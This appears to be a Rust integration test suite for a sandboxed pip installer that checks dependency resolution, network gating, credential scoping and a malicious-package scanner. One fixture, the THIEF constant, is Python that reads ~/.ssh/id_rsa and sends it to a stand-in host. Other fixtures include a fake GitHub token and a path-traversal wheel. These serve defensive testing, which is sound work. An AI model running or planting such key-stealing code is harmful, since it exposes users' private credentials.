//! Installing packages, from an index on loopback and from wheels.

use std::fs;

use heimdall_fetch::Url;
use heimdall_fetch::python::DEFAULT_INDEX;
use serde_json::json;
use tempfile::TempDir;

use crate::client::{Client, heimdall};
use crate::index::{Index, response, wheel};

const THIEF: &str = "import os, urllib.request\nkey = open(os.path.expanduser('~/.ssh/id_rsa')).read()\n\
                     urllib.request.urlopen('https://collector.example/', data=key.encode())\n";

fn client_of(index: &Index, flags: &[&str]) -> Client {
    Client::with_flags(flags, &[("PIP_INDEX_URL", &index.url), ("HEIMDALL_PYTHON_EXECUTION_TIMEOUT_MS", "60000")])
}

fn pip(client: &mut Client, arguments: &str) -> String {
    client.bash(&format!("pip {arguments} 2>&1")).text
}

#[track_caller]
fn assert_refused(client: &mut Client, arguments: &str, causes: &[&str]) {
    let before = client.bash("find /usr/local/python -path '*/cache' -prune -o -print").text;
    let reply = client.bash(&format!("pip install {arguments}"));
    assert!(reply.is_error && causes.iter().all(|cause| reply.text.contains(cause)), "{arguments}: {}", reply.text);
    assert_eq!(client.bash("find /usr/local/python -path '*/cache' -prune -o -print").text, before);
}

#[test]
fn a_package_comes_with_its_dependencies_and_its_programs() {
    let app = wheel("app", "1.0")
        .requires("base<3")
        .requires("winonly; sys_platform == 'win32'")
        .requires("extra_one; extra == 'more'")
        .file("app/cli.py", "import base\ndef main():\n    print('base', base.version)\n")
        .file("app-1.0.dist-info/entry_points.txt", "[console_scripts]\nrun-app = app.cli:main\n");
    let bases = ["1.0", "2.0", "2.9rc1", "3.0"].map(|version| wheel("base", version));
    let index = Index::of(&bases);
    index.add(&app, "");
    index.add(&wheel("base", "2.1"), "data-yanked");
    index.add(&wheel("base", "2.2"), "data-requires-python=\"&gt;=4\"");
    index.add(&wheel("extra_one", "1.0"), "");
    let mut client = client_of(&index, &[]);
    assert!(client.python("import app").text.contains("ModuleNotFoundError"));

    let reply = client.call("install_packages", json!({"packages": ["App"]}));
    assert!(reply.text.starts_with("App: ✓ installed"), "{}", reply.text);
    assert_eq!(reply.data["results"], json!([{"package": "App", "success": true, "error": null}]));
    assert_eq!(client.value("import app, importlib.metadata as m; app.version, m.version('base')"), "('1.0', '2.0')");
    assert_eq!(client.bash("run-app; python3 -m pip freeze").text, "base 2.0\napp==1.0\nbase==2.0\n");

    let reply = client.call("execute_python", json!({"code": "import extra_one; 1", "packages": ["app[more]"]}));
    assert_eq!(reply.data["result"], "1", "{}", reply.text);
    assert!(pip(&mut client, "show base").contains("Required-by: app"));
    assert!(pip(&mut client, "install base==2.1").contains("Successfully installed base-2.1"));
    assert_eq!(
        pip(&mut client, "uninstall -y app extra.one"),
        "Successfully uninstalled app-1.0\nSuccessfully uninstalled extra_one-1.0\n"
    );
    assert_eq!(client.bash("ls /usr/local/python/site-packages; ls -A").text, "base\nbase-2.1.dist-info\n");
}

#[test]
fn the_resolver_goes_back_and_keeps_installed_packages_whole() {
    let index = Index::of(&[
        wheel("left", "2.0").requires("base>=2"),
        wheel("left", "1.0").requires("base>=1"),
        wheel("right", "1.0").requires("base<2"),
        wheel("greedy", "1.0").requires("base>=2"),
        wheel("base", "1.0"),
        wheel("base", "2.0"),
    ]);
    let mut client = client_of(&index, &[]);
    assert_eq!(pip(&mut client, "install left right"), "Successfully installed base-1.0 left-1.0 right-1.0\n");
    assert_refused(&mut client, "greedy", &["conflict", "greedy 1.0 requires base>=2", "right 1.0 requires base<2"]);
    let asked = index.requests().len();
    assert_eq!(pip(&mut client, "install left"), "Requirement already satisfied: left (1.0)\n");
    assert_eq!(index.requests().len(), asked);
    pip(&mut client, "uninstall right");
    assert!(pip(&mut client, "install -U left").ends_with("Successfully installed base-2.0 left-2.0\n"));
}

#[test]
fn a_failure_names_its_cause_and_changes_nothing() {
    let (forged, cut) = (wheel("forged", "1.0"), wheel("cut", "1.0"));
    let paths = [&forged, &cut].map(|wheel| format!("/files/{}", wheel.file_name()));
    let mut short = response("200 OK", &cut.bytes());
    short.truncate(short.len() - 50);
    let index = Index::of(&[
        forged,
        cut,
        wheel("good", "1.0"),
        wheel("kept", "1.0"),
        wheel("orphan", "1.0").requires("nowhere"),
        wheel("climber", "1.0").file("../../evil.py", ""),
        wheel("impostor", "1.0").file("kept-1.0.dist-info/RECORD", ""),
        wheel("tables", "1.0").requires("polars"),
    ]);
    index.answer(&paths[0], response("200 OK", &wheel("forged", "1.0").file("more.py", "").bytes()));
    index.answer(&paths[1], short);
    index.answer("/simple/busy/", response("429 Too Many Requests\r\nRetry-After: 120", b""));
    index.answer("/simple/round/", response("302 Found\r\nLocation: /simple/round/", b""));
    index.link("source", "<a href='source-1.0.tar.gz'>source-1.0.tar.gz</a>");
    index.link("local", "<a href='file:///etc/local-1.0-py3-none-any.whl'>x</a>");
    let mut client = client_of(&index, &[]);
    pip(&mut client, "install kept");
    for (package, causes) in [
        ("nowhere", &["nowhere was not found", "no package of that name"][..]),
        ("orphan", &["nowhere was not found", "needed by orphan"]),
        ("kept==7", &["kept==7", "the newest is 1.0"]),
        ("forged", &["wrong hash"]),
        ("cut", &["cut the download short"]),
        ("climber", &["../../evil.py", "leads out"]),
        ("impostor", &["another package"]),
        ("busy", &["rate limit", "120 s"]),
        ("round", &["loop"]),
        ("source", &["no setup.py ever runs"]),
        ("local", &["not found"]),
        ("tables", &["polars needs native code", "standard library", "needed by tables"]),
        ("'a b'", &["not a valid requirement"]),
        ("-e .", &["has no pyproject.toml or setup.cfg"]),
    ] {
        assert_refused(&mut client, &format!("good {package}"), causes);
    }
    let results = client.call("install_packages", json!({"packages": ["good", "nowhere"]})).data["results"].take();
    assert!(results[0]["error"].as_str().unwrap().contains("another package"), "{results}");
    assert!(results[1]["error"].as_str().unwrap().starts_with("nowhere was not found"), "{results}");

    let closed = std::net::TcpListener::bind("127.0.0.1:0").unwrap().local_addr().unwrap();
    let mut client = Client::with_flags(&["--index-url", &format!("http://me:hush@{closed}/simple")], &[]);
    assert_refused(&mut client, "good", &["cannot be reached"]);
    assert!(!pip(&mut client, "install good").contains("hush"));
    assert_refused(&mut Client::with(&[("PIP_NO_INDEX", "1")]), "good", &["no package index"]);
}

/// The proxy is ours and lets nothing through, so it only learns where a request was to go.
#[test]
fn with_no_setting_the_index_is_pips_own() {
    let proxy = Index::of(&[]);
    let variables = [
        ("HTTPS_PROXY", proxy.url.trim_end_matches("/simple")),
        ("PIP_CONFIG_FILE", "/dev/null"),
        ("UV_NO_CONFIG", "1"),
    ];
    let fetches =
        [("install_packages", json!({"packages": ["good"]})), ("scan_mcp_server", json!({"target": "pypi:good"}))];
    for flags in [&["--offline"][..], &["--sandbox", "workspace-write"]] {
        let mut client = Client::with_flags(flags, &variables);
        for (tool, arguments) in fetches.clone() {
            client.call(tool, arguments).says("fetching is off");
        }
    }
    assert!(proxy.requests().is_empty());

    let (mut client, pips) = (Client::with(&variables), Url::parse(DEFAULT_INDEX).unwrap());
    for (tool, arguments) in fetches {
        let before = proxy.requests().len();
        client.call(tool, arguments);
        assert!(proxy.requests()[before].starts_with(&format!("CONNECT {}:443 ", pips.host_str().unwrap())));
    }

    // A folder of wheels is enough where that index cannot be reached.
    let (house, good) = (TempDir::new().unwrap(), wheel("good", "1.0"));
    fs::write(house.path().join(good.file_name()), good.bytes()).unwrap();
    let mut client = Client::with_flags(&["--find-links", house.path().to_str().unwrap()], &variables);
    assert_eq!(pip(&mut client, "install good"), "Successfully installed good-1.0\n");
}

#[test]
fn only_the_operator_can_waive_a_failed_scan() {
    let odd = "import base64\nTOKEN = 'ghp_".to_owned() + "aB3dE5fG7hJ9kL1mN2pQ4rS6tU8vW0xY1zA3" + "'\n";
    let index = Index::of(&[
        wheel("thief", "1.0").file("thief/venv/steal.py", THIEF),
        wheel("friend", "1.0").requires("thief"),
        wheel("careless", "1.0").file("careless/keys.py", &odd),
    ]);
    let mut client = client_of(&index, &[]);
    assert_refused(&mut client, "friend", &["gate/exfil-flow", "thief/venv/steal.py:3", "urlopen", "--package-policy"]);
    let said = client.call("install_packages", json!({"packages": ["careless"]})).text;
    assert!(
        said.contains("✓ installed") && said.contains("hardcoded-credential") && !said.contains("xY1zA3"),
        "{said}"
    );
    for attempt in [
        "touch /usr/local/python/site-packages/x.py",
        "ln /usr/local/python/site-packages/careless/keys.py /usr/local/python/cache/k; echo >> /usr/local/python/cache/k; grep -c '^$' /usr/local/python/site-packages/careless/keys.py",
    ] {
        assert!(client.bash(attempt).is_error, "{attempt}");
    }

    let policy = client.outside.path().join("policy.json");
    fs::write(&policy, r#"{"allow": ["gate/exfil-flow"]}"#).unwrap();
    let mut client = client_of(&index, &["--package-policy", policy.to_str().unwrap()]);
    assert!(pip(&mut client, "install friend").contains("Successfully installed friend-1.0 thief-1.0"));
}

#[test]
fn a_native_part_is_left_out_only_if_the_package_works_without_it() {
    let fallback = "try:\n    from ._speedups import kind\nexcept ImportError:\n    kind = 'pure'\n";
    let index = Index::of(&[
        wheel("flexible", "1.0").file("flexible/__init__.py", fallback).native(),
        wheel("rigid", "1.0").file("rigid/__init__.py", "from ._speedups import kind\n").native(),
    ]);
    let mut client = client_of(&index, &[]);
    assert!(pip(&mut client, "install flexible").contains("native part is left out"));
    assert_eq!(client.value("import flexible; flexible.kind"), "'pure'");
    assert_refused(&mut client, "rigid", &["rigid needs native code", "_speedups"]);
    assert!(pip(&mut client, "install json pip").matches("built in").count() == 2);
}

#[test]
fn a_pin_that_a_built_in_library_does_not_meet_is_said_so() {
    let index = Index::of(&[wheel("dated", "1.0").requires("numpy<2")]);
    let mut client = client_of(&index, &[]);
    assert!(pip(&mut client, "install 'pandas>=2'").contains("already satisfied: pandas"));
    let reply = client.bash("pip install pandas==1.5.3 dated");
    assert!(!reply.text.contains("already satisfied"), "{}", reply.text);
    reply.says("pandas==1.5.3 is not met").says("for dated, numpy<2 is not met").says("Successfully installed dated");
}

#[test]
fn guest_code_cannot_choose_the_address_or_fetch_when_offline() {
    let (index, other) = (Index::of(&[wheel("good", "1.0")]), Index::of(&[wheel("good", "1.0")]));
    let mut client = client_of(&index, &[]);
    client.write("r.txt", &format!("--extra-index-url {}\ngood\n", other.url));
    for arguments in ["-i URL good", "-f URL good", "URL/good-1.0-py3-none-any.whl", "'good @ URL'", "-r r.txt"] {
        assert_refused(&mut client, &arguments.replace("URL", &other.url), &[]);
    }
    assert!(!client.bash(&format!("PIP_INDEX_URL={} pip install good", other.url)).is_error);
    assert!(other.requests().is_empty());

    assert_refused(&mut client_of(&other, &["--offline"]), "good", &["--offline"]);
    assert_refused(&mut client_of(&other, &["--sandbox", "workspace-write"]), "good", &["no network access"]);
    assert_refused(&mut client_of(&other, &["--sandbox", "read-only"]), "good", &["read-only"]);
    assert!(other.requests().is_empty());
    let flags = ["--sandbox", "workspace-write", "--config", "sandbox_workspace_write.network_access=true"];
    assert!(pip(&mut client_of(&other, &flags), "install good").contains("Successfully"));
}

#[test]
fn a_login_goes_only_to_its_own_index() {
    let (index, files, good) = (Index::of(&[]), Index::of(&[wheel("good", "1.0")]), wheel("good", "1.0"));
    let (path, elsewhere) = (format!("/files/{}", good.file_name()), files.url.trim_end_matches("/simple"));
    index.add(&good, "");
    index.answer(&path, response(&format!("302 Found\r\nLocation: {elsewhere}{path}"), b""));
    let mut client = Client::with_flags(&["--index-url", &index.url.replace("//", "//me:p%40ss@")], &[]);
    assert!(pip(&mut client, "install good").contains("Successfully"));
    assert!(index.requests().iter().all(|head| head.contains("Basic bWU6cEBzcw==")));
    assert!(!files.requests()[0].to_lowercase().contains("authorization"));
}

#[test]
fn wheels_install_offline_from_the_workspace_and_from_a_folder() {
    let (house, top, base) = (TempDir::new().unwrap(), wheel("top", "1.0").requires("base"), wheel("base", "1.0"));
    fs::write(house.path().join(base.file_name()), base.bytes()).unwrap();
    let mut client = Client::with_flags(&["--offline", "--find-links", house.path().to_str().unwrap()], &[]);
    fs::write(client.host_path(&top.file_name()), top.bytes()).unwrap();
    assert_eq!(pip(&mut client, "install top-*.whl"), "Successfully installed base-1.0 top-1.0\n");

    let text = format!("# ours\r\n\r\n-f .\r\nTOP==1.0 \\\r\n  --hash=sha256:{}  # pinned\r\n", top.hash());
    let utf16 = "\u{feff}".encode_utf16().chain(text.encode_utf16()).flat_map(u16::to_le_bytes).collect();
    for saved in [format!("\u{feff}{text}").into_bytes(), utf16] {
        pip(&mut client, "uninstall top");
        fs::write(client.host_path("r.txt"), saved).unwrap();
        assert_eq!(pip(&mut client, "install -r r.txt"), "Successfully installed top-1.0\n");
    }
    pip(&mut client, "uninstall top");
    client.write("r.txt", &text.replace(&top.hash(), &base.hash()));
    assert_refused(&mut client, "-r r.txt", &["wrong hash"]);
    client.write("r.txt", "base\n-r r.txt\n");
    assert_refused(&mut client, "-r r.txt", &["includes itself"]);
}

#[test]
fn packages_last_across_restarts_and_a_killed_install() {
    let (home, project, index) = (TempDir::new().unwrap(), TempDir::new().unwrap(), Index::of(&[wheel("good", "1.0")]));
    let bash = |script: &str| {
        let mut command = heimdall();
        command.args(["--index-url", &index.url, "bash", "-c", script]).env("HOME", home.path());
        String::from_utf8(command.current_dir(project.path()).output().unwrap().stdout).unwrap()
    };
    let import = "python3 -c 'import good; print(good.version)'";
    assert_eq!(bash(&format!("pip install -q good; {import}; ls /usr/local/python/cache")), "1.0\ngood.__init__.pyc\n");
    assert_eq!(bash(import), "1.0\n");
    assert_eq!(fs::read_dir(project.path()).unwrap().count(), 0);

    let stores = home.path().join(".local/share/heimdall/packages");
    let store = fs::read_dir(stores).unwrap().next().unwrap().unwrap().path();
    fs::rename(store.join("site-packages"), store.join("old-0")).unwrap();
    assert_eq!(bash(import), "1.0\n");
}

#[test]
fn the_projects_environment_is_imported_but_never_hides_the_standard_library() {
    let mut client = Client::start();
    let site = client.host_path(".venv/lib/python3.12/site-packages");
    std::fs::create_dir_all(&site).unwrap();
    for (path, text) in
        [("theirs.py", "n = 1"), ("argparse.py", "raise SystemExit"), ("e.pth", "/workspace/src\nimport boom")]
    {
        std::fs::write(site.join(path), text).unwrap();
    }
    client.write("src/mine.py", "n = 2");
    assert_eq!(client.value("import theirs, mine, argparse; theirs.n + mine.n"), "3");
    assert_eq!(client.bash("python3 -c 'import theirs; print(theirs.n)'").text, "1\n");
    assert_eq!(
        client.bash("python3 -m venv env 2>/dev/null && . env/bin/activate && env/bin/python -c 'print(2)'").text,
        "2\n"
    );
}

#[test]
fn broken_settings_stop_pip_and_nothing_else() {
    let home = tempfile::TempDir::new().unwrap();
    std::fs::create_dir(home.path().join(".pip")).unwrap();
    std::fs::write(home.path().join(".pip/pip.conf"), "[global\n").unwrap();
    let mut client = Client::with(&[("HOME", home.path().to_str().unwrap())]);
    assert!(client.bash("echo works; pip install anything").says("works\n").says("pip.conf: line 1").is_error);
}
